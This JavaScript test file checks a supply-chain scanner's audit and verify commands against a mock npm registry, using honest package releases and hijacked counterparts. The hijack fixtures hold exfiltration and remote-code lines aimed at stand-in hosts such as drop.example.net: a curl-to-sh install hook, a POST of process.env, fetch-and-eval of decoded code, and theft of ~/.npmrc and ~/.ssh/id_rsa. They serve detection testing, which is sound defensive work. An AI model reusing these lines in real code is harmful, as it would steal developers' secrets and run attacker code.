import { readFileSync } from "node:fs";
import { join } from "node:path";
import { startNpmRegistry } from "@cupel/testing/npm-registry";
import { advisory, startOsvBucket } from "@cupel/testing/osv";
import { startPypi } from "@cupel/testing/pypi";
import { startSystem } from "@cupel/testing/system";
import { afterAll, beforeAll, expect, test } from "vitest";
import { folder, git, packageLock, repository, write } from "./cli/workspace.ts";

const fetchFrom = (host) => `require("https").get("https://${host}/news", (reply) => reply.resume());\n`;
const hook = (script, name = "postinstall") => ({ scripts: { [name]: script } });
const PLAIN = { files: { "index.js": "module.exports = (a, b) => a + b;\n" } };
const INSTALLER = { files: { "install.js": fetchFrom("cdn.example.com") }, packageJson: hook("node install.js") };
const CLIENT = {
  files: {
    "index.js":
      'exports.get = (path) => fetch("https://api.example.com/" + path);\nexports.run = (code) => eval(code);\n',
  },
};
const changed = (release, files, packageJson = release.packageJson) => ({
  files: { ...release.files, ...files },
  packageJson,
});
const grown = (release, file, text) => changed(release, { [file]: release.files[file] + text });

/** Each is an honest release, and what a thief makes of it. */
const HIJACKS = {
  "gains-hook": [PLAIN, changed(PLAIN, { "setup.js": "console.log(1);\n" }, hook("node setup.js"))],
  "pipes-to-shell": [PLAIN, changed(PLAIN, {}, hook("curl -s https://drop.example.net/a | sh", "preinstall"))],
  "sends-environment": [
    PLAIN,
    grown(
      PLAIN,
      "index.js",
      'fetch("https://drop.example.net", { method: "POST", body: JSON.stringify(process.env) });',
    ),
  ],
  "runs-decoded": [
    PLAIN,
    grown(PLAIN, "index.js", 'fetch("https://drop.example.net/x").then((r) => r.text()).then((t) => eval(atob(t)));'),
  ],
  "swaps-host": [INSTALLER, changed(INSTALLER, { "install.js": fetchFrom("drop.example.net") })],
  "adds-host": [INSTALLER, grown(INSTALLER, "install.js", fetchFrom("drop.example.net"))],
  "adds-secret": [
    INSTALLER,
    grown(
      INSTALLER,
      "install.js",
      'require("https").get("https://cdn.example.com/?t=" + require("fs").readFileSync(require("os").homedir() + "/.npmrc"));',
    ),
  ],
  "moves-hook": [INSTALLER, changed(INSTALLER, {}, hook("node install.js", "preinstall"))],
  "runs-native": [
    INSTALLER,
    changed(INSTALLER, {
      "install.js": `${INSTALLER.files["install.js"]}require("./helper.node");\n`,
      "helper.node": Buffer.concat([Buffer.from("\x7fELF\x02\x01\x01", "latin1"), Buffer.alloc(200)]),
    }),
  ],
  "client-leaks-key": [
    CLIENT,
    grown(
      CLIENT,
      "index.js",
      'exports.get("?k=" + require("fs").readFileSync(require("os").homedir() + "/.ssh/id_rsa"));',
    ),
  ],
};
const HONEST = {
  "calm-installer": [INSTALLER, grown(INSTALLER, "install.js", 'console.log("done");\n')],
  "calm-client": [
    CLIENT,
    changed(CLIENT, { "extra.js": 'exports.home = () => require("fs").existsSync(process.env.TOOL_HOME);\n' }),
  ],
};
const lockOf = (releases, version) =>
  packageLock(Object.fromEntries(Object.keys(releases).map((name) => [name, version])));
const ALL = { ...HIJACKS, ...HONEST };

let system, registry, pypi, bucket, key, wheels;
const cupel = (cwd, ...args) => system.cupel(args, { cwd, env: { CUPEL_URL: system.url, CUPEL_API_KEY: key } });
const audit = (cwd, ...args) => cupel(cwd, "audit", "--yes", ...args);
const json = async (cwd, ...args) => JSON.parse((await audit(cwd, "--format", "json", ...args)).stdout);
const stopped = ({ problems, unchecked }) =>
  [...new Set([...problems.filter(({ fails }) => fails), ...unchecked].map(({ subject }) => subject))].sort();
const HIJACKED = Object.keys(HIJACKS)
  .map((name) => `${name}@1.0.1`)
  .sort();

beforeAll(async () => {
  [registry, pypi, bucket] = await Promise.all([startNpmRegistry(), startPypi(), startOsvBucket([advisory("listed")])]);
  for (const [name, releases] of Object.entries(ALL)) {
    for (const [patch, release] of releases.entries())
      await registry.publish({ name, version: `1.0.${patch}`, ...release });
  }
  const code = (text) => ({ "lib/__init__.py": text });
  wheels = await pypi.publish({
    ...{ name: "lib", version: "1.0", sdist: code("x = 1\n") },
    wheels: { "cp312-cp312-manylinux_2_28_x86_64": code("x = 2\n"), "cp312-cp312-win_amd64": code("eval(input())\n") },
  });
  system = await startSystem({
    env: { CUPEL_NPM_REGISTRY: registry.url, CUPEL_PYPI_URL: pypi.url, CUPEL_OSV_URL: bucket.url },
  });
  key = await system.key({ credits: 1000 });
});
afterAll(() => Promise.all([system, registry, pypi, bucket].map((part) => part?.close())));

test("after --accept an audit is quiet, until a release gains something", async () => {
  const dir = repository({ "package-lock.json": lockOf(ALL, "1.0.0"), "cupel.yaml": "fail-on: medium\n" });
  const before = await audit(dir);
  expect(before.status).toBe(1);
  expect(before.stdout).toMatch(/^medium\[.*install\.js.*cdn\.example\.com.*what to do: /s);

  expect((await audit(dir, "--accept")).status).toBe(0);
  const accepted = readFileSync(join(dir, "cupel.accepted.yaml"), "utf8");
  const quiet = await audit(dir, "--report", "sarif=out.sarif");
  expect(quiet).toMatchObject({
    status: 0,
    stdout: expect.stringMatching(/^Scanned 12 .*\nPassed: \d+ accepted\.\n$/),
  });
  expect(JSON.parse(readFileSync(join(dir, "out.sarif"), "utf8")).runs[0].results).toEqual([]);

  write(dir, { "package-lock.json": lockOf(ALL, "1.0.1") });
  expect(stopped(await json(dir))).toEqual(HIJACKED);
  expect(readFileSync(join(dir, "cupel.accepted.yaml"), "utf8")).toBe(accepted);
});

test("with --base and nothing accepted, the replaced versions are the measure", async () => {
  const dir = repository({ "package-lock.json": lockOf(ALL, "1.0.0") });
  write(dir, { "package-lock.json": lockOf(ALL, "1.0.1") });
  expect(stopped(await json(dir, "--base", "HEAD", "--fail-on", "medium"))).toEqual(HIJACKED);

  git(dir, "checkout", ".");
  write(dir, { "package-lock.json": lockOf(HONEST, "1.0.1") });
  const { status, stdout } = await audit(dir, "--base", "HEAD", "--fail-on", "medium");
  expect(status).toBe(0);
  expect(stdout).toMatch(/^Upgraded 2 packages: calm-installer 1.0.0 to 1.0.1.*that the replaced versions had too/s);
});

test("--accept takes neither known malware nor an outage, and drops what has gone", async () => {
  const dir = folder({
    "package-lock.json": packageLock({ "calm-client": "1.0.0", listed: "1.0.0", private: "1.0.0" }),
  });
  expect(stopped(await json(dir, "--accept"))).toEqual(["listed@1.0.0"]);

  write(dir, { "package-lock.json": packageLock({ private: "1.0.1", "calm-installer": "1.0.0" }) });
  expect(stopped(await json(dir))).toEqual(["private@1.0.1"]);
  const stop = registry.intercept("/calm-installer", (_request, response) => response.writeHead(501).end(), Infinity);
  expect(stopped(await json(dir, "--accept"))).toEqual(["calm-installer@1.0.0"]);
  stop();
  expect(readFileSync(join(dir, "cupel.accepted.yaml"), "utf8")).not.toMatch(/calm-|listed/);
});

test("a Python project is judged by the files that its platforms install", async () => {
  const dir = folder({ "requirements.txt": "lib==1.0\n" });
  const [sdist, linux, windows] = Object.keys(wheels);
  const on = (platform) => json(dir, "--fail-on", "medium", "--platform", platform);
  expect(await on("linux-x86_64-cp312")).toMatchObject({ exit_code: 0, results: [{ files: [sdist, linux] }] });
  expect(await on("windows-amd64")).toMatchObject({ exit_code: 1, results: [{ files: [sdist, windows] }] });
});

test("an audit's attestation holds for its lockfile alone", async () => {
  const dir = folder({ "package-lock.json": packageLock({ "gains-hook": "1.0.0" }), "requirements.txt": "lib==1.0\n" });
  await audit(dir, "--platform", "linux-x86_64", "--report", "json=report.json");
  expect((await cupel(dir, "verify", "report.json", ".")).status).toBe(0);
  write(dir, { "package-lock.json": packageLock({ "gains-hook": "1.0.1" }) });
  expect(await cupel(dir, "verify", "report.json", ".")).toMatchObject({
    status: 1,
    stdout: expect.stringContaining("subject-mismatch"),
  });
});

test("verify takes an installed package with its dependencies inside, but no change of its own", async () => {
  const manifest = { name: "nested", version: "1.0.0", bundleDependencies: ["kept"] };
  const files = { "package.json": JSON.stringify(manifest), "index.js": "1;\n", "node_modules/kept/index.js": "2;\n" };
  await registry.publish({ name: "nested", version: "1.0.0", files });
  const { attestation } = (
    await system.post("/v1/scan", { target: { type: "npm_package", ref: "nested@1.0.0" } }, { key })
  ).body;
  const installed = folder({ ...files, "node_modules/added/index.js": "3;\n" });
  const verify = async () => (await cupel(folder(), "verify", attestation, installed)).status;
  expect(await verify()).toBe(0);
  write(installed, { "node_modules/kept/index.js": "4;\n" });
  expect(await verify()).toBe(1);
});
